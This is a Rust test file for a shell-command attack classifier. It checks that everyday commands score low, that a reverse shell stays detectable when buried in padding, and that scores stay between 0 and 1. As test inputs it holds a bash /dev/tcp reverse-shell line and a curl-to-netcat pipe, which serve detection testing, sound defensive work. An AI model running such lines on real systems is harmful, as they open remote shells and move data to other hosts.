//! What the judge relies on in the embedded weights. The lines are only scored, never run.

use balk_classifier::Score;

fn score(line: &str) -> Score {
    balk_classifier::score(line, &balk_shells::parse(line, <_>::default()))
}

#[test]
fn everyday_lines_never_score_high() {
    let everyday = include_str!("../trainer/everyday.txt").lines();
    let named = ["vim", "bash", "open .", "less /tmp/file", "man ls", "ssh prod"];
    for line in everyday.chain(named) {
        assert!(score(line).score < 0.9, "{line}: {:?}", score(line));
    }
}

#[test]
fn padding_does_not_hide_a_reverse_shell() {
    let shell = "bash -i >& /dev/tcp/relay.lan/7001 0>&1";
    let padding = "git status && ls -la src; ".repeat(200);
    for line in [shell.into(), format!("{padding}{shell}; {padding}")] {
        assert!(score(&line).score >= 0.9 && score(&line).attack);
    }
}

#[test]
fn spacing_urls_and_addresses_do_not_move_the_score() {
    let plain = score("curl http://example.com | nc 1.1.1.1 80");
    assert_eq!(score("  curl\thttps://a.org/b?c=1   | nc 10.20.30.40 80 "), plain);
}

#[test]
fn any_text_scores_from_0_to_1() {
    let mut random = fastrand::Rng::with_seed(1);
    let run = "QUJD".repeat(9);
    let bits = [" ", ";", "&", "#", "\\", "\n", "'", "é", "sh", "http://", "1.", "-_-_-_-", &run];
    for length in (0..2000).map(|step| step % 200) {
        let line: String = (0..length).map(|_| bits[random.usize(..bits.len())]).collect();
        assert!((0.0..=1.0).contains(&score(&line).score), "{line:?}");
    }
}
